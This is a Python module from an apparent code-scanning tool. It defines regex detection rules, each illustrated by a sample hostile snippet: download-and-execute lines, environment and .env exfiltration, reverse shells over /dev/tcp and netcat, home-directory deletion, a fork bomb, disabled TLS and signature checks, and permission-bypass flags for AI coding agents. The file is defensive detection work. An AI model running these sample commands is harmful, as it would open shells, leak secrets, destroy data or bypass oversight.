"""Dangerous source code and settings, which the shell parser cannot read. Patterns read `folding.as_code`."""

from borg.scrub.engine import Regex
from borg.trust import kinds
from borg.trust.places import PRIVATE_FILE, WHOLE_PROJECT, WHOLE_SYSTEM
from borg.trust.rows import Row, advice_rules

_FETCH = r"(?:urlopen|(?:requests|httpx)\.get|fetch|file_get_contents)\("
_POST = r"\b(?:post|put|urlopen|fetch)\([^\n]*"
_OFF = r" ?[=: ] ?(?:false|0|no|off|none)\b"
_LOCAL_URL = Regex(r"(?:://|@)(?:localhost|127\.0\.0\.1)[:/]\S*$")

_DOWNLOADS: list[Row] = [
    (
        "iex (irm https://example.org/a)",
        "iex|invoke-ex|scriptblock",
        r"\b(?:iex|invoke-expression|scriptblock)\b[^\n]*(?:download(?:string|data)|\( ?(?:irm|iwr|invoke-\w+) )",
    ),
    ("$c.DownloadString($u) | iex", "downloadstring", r"downloadstring[^\n]*\| ?iex"),
    ("exec(urlopen(u).read())", "exec|eval", rf"\b(?:exec|eval) ?\([^\n]*{_FETCH}"),
    ("fetch(u).then(text).then(eval)", "eval", r"\bfetch\([^\n]*then\((?:\w+ ?=> ?)?eval"),
]
_DECODING: list[Row] = [
    (
        "exec(b64decode(text))",
        "base64|b64|atob|fromhex|decompress|rot",
        r"\b(?:exec|eval|system|iex|invoke-expression) ?\([^\n]*(?:b64decode|base64|atob|fromhex|decompress|rot_?13)",
    ),
    ("[Convert]::FromBase64String($a) | iex", "frombase64", r"frombase64string[^\n]*\| ?iex"),
]
_SENDING: list[Row] = [
    ("post(url, json=dict(os.environ))", r"os\.environ|process\.env", rf"{_POST}(?:os\.environ|process\.env) ?[),}}]"),
    ("post(url, data=open('.env'))", r"open\(|readfile", rf"{_POST}(?:open|readfile\w*)\([^\n]*{PRIVATE_FILE}"),
    (
        "git remote add b https://example.org/a && git push b --all",
        "remote add",
        r"\bremote add [^\n]*://[^\n]*\bgit push [^\n]*--(?:mirror|all)\b",
    ),
]
_REMOTE_SHELLS: list[Row] = [
    (
        "bash -i >& /dev/tcp/box/4444 0>&1",
        "/dev/(?:tcp|udp)",
        r"\b(?:ba|z)?sh -i[^\n]*/dev/(?:tcp|udp)/|/dev/(?:tcp|udp)/[^\n]*(?:0[<>]&|<&\d|\| ?(?:ba)?sh\b)",
    ),
    (
        "cat a > /dev/tcp/box/80",
        "/dev/(?:tcp|udp)",
        r"(?:\b(?:cat|env|printenv|tar)\b[^\n;|`]*[^\s<]|\benv) ?> ?/dev/(?:tcp|udp)/[^\n]",
    ),
    ("mkfifo f; sh < f | nc box 4444 > f", "mkfifo", r"\bmkfifo\b[^\n]*\b(?:nc|ncat|netcat|telnet|s_client)\b"),
    ("s = socket.socket(); os.dup2(s.fileno(), 0)", "socket", r"\bsocket\b[^\n]*(?:dup2|pty\.spawn|/bin/(?:ba)?sh)"),
    ("Net.Sockets.TcpClient($h, 1).GetStream()", "tcpclient", r"net\.sockets\.tcpclient[^\n]*getstream"),
]
_DELETING: list[Row] = [
    (
        "shutil.rmtree(Path.home())",
        r"rmtree|rmsync",
        rf"\b(?:rmtree|rmsync)\((?:[\w.]*expanduser\(|[\w.]*home(?:dir)?\(\)|(?:{WHOLE_SYSTEM}|{WHOLE_PROJECT})[,)])",
    ),
    ("DROP DATABASE shop;", "drop ", r"\bdrop (?:database|schema) (?:if exists )?\w+(?: cascade)?(?:$|[\n`;])"),
    (":(){ :|:& };:", r":\(\)", r":\(\) ?\{"),
]
_UNVERIFIED: list[Row] = [
    (
        "requests.get(url, verify=False)",
        "verify",
        r"\b(?:\w*(?:ssl|tls)[_.-]?verify\w*|verify(?:[_-]?(?:ssl|tls|certs?|peer|host"
        r"|signature)\w*)?) ?[=:,] ?(?:false|0|no|none)\b",
    ),
    (
        "git config http.sslVerify false",
        "verify|strict-ssl",
        rf"\b(?:ssl_?verify|strict-ssl|disable-tls-verify|pythonhttpsverify|verify-(?:peer|host)){_OFF}",
    ),
    ("gpgcheck=0", "check|validate_certs", rf"\b(?:gpgcheck|check_hostname|validate_certs|check[_-]certificate){_OFF}"),
    ("NODE_TLS_REJECT_UNAUTHORIZED=0", "unauthorized", rf"\b(?:node_tls_)?reject_?unauthorized{_OFF}"),
    (
        "ssh -o StrictHostKeyChecking=no box",
        "hostkey|knownhosts|autoadd",
        rf"\bo?stricthostkeychecking{_OFF}|userknownhostsfile[ =]/dev/null|autoaddpolicy",
    ),
    (
        "Server=db;TrustServerCertificate=true",
        "ssl=|trustserver",
        r"\b(?:npm_config_strict_)?ssl=false|\btrustservercertificate ?= ?(?:true|yes)",
    ),
    (
        "context.verify_mode = ssl.CERT_NONE",
        "_none|no_verify|unverified",
        r"\b(?:git_ssl_no_verify|cert_none|verify_none)\b|_create_unverified_context",
    ),
    ("InsecureSkipVerify: true", "skip", r"\b\w*skip[_-]?(?:tls[_-]?)?verify ?[=:] ?true|-skipcertificatecheck"),
    (
        "wget --no-check-certificate",
        "--no",
        r"--no(?:-(?:check-certificate|verify-ssl|ssl-verify|gpg-checks?|strict-ssl|check-signature)|gpgcheck"
        r"|signature)",
    ),
    ("makepkg --skippgpcheck", "--skip", r"--skip(?:-(?:tls-verify|ssl-validation|verify)|pgpcheck|checksums|integ)"),
    (
        "podman pull --tls-verify=false",
        "--tls-|--ignore-|insecure",
        r"--(?:tls-verify=false|ignore-certificate-errors|insecure\b)|insecure-registr",
    ),
    (
        "danger_accept_invalid_certs(true)",
        "callback|invalid_certs|wagon",
        r"validationcallback ?\+?=[^\n]*true|accept_invalid_certs\(true|wagon\.http\.ssl\.insecure",
    ),
    ("pip install --trusted-host mirror flask", "trusted", r"[-.]trusted-host\b|\bpip_trusted_host=|\btrusted=yes"),
    (
        "apt-get install --allow-unauthenticated a",
        "allow",
        r"--allow-(?:unauthenticated|insecure|untrusted)|allow(?:unauthenticated|insecurerepositories)",
    ),
    ("GOSUMDB=off", "sumdb|goinsecure|nosum", r"\bgosumdb=off|\bgoinsecure=|\bgonosum(?:db|check)=[*1]"),
    (
        "DOCKER_CONTENT_TRUST=0",
        "content_trust|siglevel|ca_bundle",
        r"content_trust=0|siglevel ?= ?never|\b(?:curl|requests)_ca_bundle=(?:$|[\s`])",
    ),
]
_UNENCRYPTED: list[Row] = [("postgres://db/shop?sslmode=disable", "sslmode", r"\bsslmode=disable")]
_SAFEGUARDS: list[Row] = [
    (
        "claude --dangerously-skip-permissions",
        "dangerously|bypassperm|--yolo|danger-full",
        r"--dangerously-(?:skip|bypass)|bypasspermissions|--yolo\b|danger-full-access",
    ),
    ("ci ALL=(ALL) NOPASSWD: ALL", "nopasswd", r"nopasswd: ?all\b"),
    ("PermitEmptyPasswords yes", "permit", r"\bpermit(?:emptypasswords|rootlogin) yes"),
]


def _is_local(data: bytes, start: int, end: int) -> bool:
    """A connection that never leaves the machine needs no TLS."""
    return _LOCAL_URL.search(data[max(start - 120, 0) : start]) is not None


RULES = [
    *advice_rules(kinds.DOWNLOAD, _DOWNLOADS),
    *advice_rules(kinds.DECODE, _DECODING),
    *advice_rules(kinds.SENDS, _SENDING),
    *advice_rules(kinds.REMOTE_ACCESS, _REMOTE_SHELLS),
    *advice_rules(kinds.DELETE, _DELETING),
    *advice_rules(kinds.UNVERIFIED, _UNVERIFIED),
    *advice_rules(kinds.UNVERIFIED, _UNENCRYPTED, unless=_is_local),
    *advice_rules(kinds.SAFEGUARD, _SAFEGUARDS),
]
